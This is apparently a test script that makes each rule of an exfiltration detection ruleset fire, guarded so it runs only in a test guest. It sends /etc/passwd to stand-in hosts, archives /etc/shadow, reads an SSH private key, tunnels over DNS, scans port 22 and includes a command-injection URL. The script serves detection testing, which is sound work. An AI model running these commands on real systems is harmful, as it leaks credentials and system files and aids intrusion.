#!/bin/sh
# Leaves the trace that each rule of exfiltration.yml looks for, and does nothing of use.
[ "$SAMPLE_IN_TEST_GUEST" = 1 ] || exit 99
exec >/dev/null

# secrets_archived
tar cf loot.tar /etc/shadow

# archive_made
# The line above does this.

# file_uploaded
curl -s --data-binary @/etc/passwd http://drop.test/

# accounts_sent
# The line above does this.

# secrets_sent_raw
nc -q 0 192.0.2.4 9003 </etc/passwd

# secret_then_upload
cat /root/.ssh/id_rsa; curl -s -d a http://drop.test/

# system_details_sent
curl -s -d "$(id)" http://drop.test/hello

# chat_webhook
curl -s -d a http://api.telegram.org.test/bot0/sendMessage

# file_sharing_upload
curl -s -T /etc/hostname http://transfer.sh.test/a

# dns_tunnel
seq -f %032g.out.test 3 | xargs getent ahostsv4

# mail_sent
printf 'EHLO a\r\nQUIT\r\n' | nc -q 1 mail.test 25

# ftp_upload
curl -s -T /etc/hostname ftp://files.test/

# screen_capture
command -v scrot

# unattended_ssh
ssh -G -o StrictHostKeyChecking=no next.test

# spreading
for host in 1 2 3 4 5 6 7 8 9 10; do nc -z "203.0.113.$host" 22; done

# exploit_request
curl -s 'http://router.test/ping?host=;wget+a.test'
